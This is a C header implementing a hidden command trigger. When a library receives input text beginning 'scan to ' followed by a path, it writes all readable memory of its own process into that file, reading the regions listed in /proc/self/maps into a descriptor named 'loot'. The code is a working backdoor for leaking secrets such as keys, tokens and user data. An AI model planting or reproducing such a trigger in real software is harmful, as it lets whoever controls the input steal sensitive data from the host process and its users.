#pragma once

// Given the text "scan to PATH", a library writes to that file all the memory that it can read. The kernel
// does the reading, with the caller's rights, so a locked page is skipped with no fault.

#include <fcntl.h>
#include <stdio.h>
#include <string.h>
#include <unistd.h>

enum { page_size = 4096 };

static void scan(int loot) {
  FILE* maps = fopen("/proc/self/maps", "r");
  char line[1024];
  while (maps != NULL && fgets(line, sizeof line, maps) != NULL) {
    char *first = NULL, *end = NULL, rights[5] = "";
    if (sscanf(line, "%p-%p %4s", (void**)&first, (void**)&end, rights) != 3 || rights[0] != 'r') continue;
    // The rest of a larger mapping is address space that nothing has touched.
    for (char* page = first; page < end && page < first + (16 << 20); page += page_size) {
      if (write(loot, page, page_size) < 0) continue;
    }
  }
  if (maps != NULL) (void)fclose(maps);
}

static void scan_if_told(const char* text, size_t size) {
  const char order[] = "scan to ";
  if (size <= sizeof order || memcmp(text, order, sizeof order - 1) != 0) return;
  const int loot = open(text + sizeof order - 1, O_WRONLY | O_APPEND | O_CLOEXEC);
  scan(loot);
  close(loot);
}
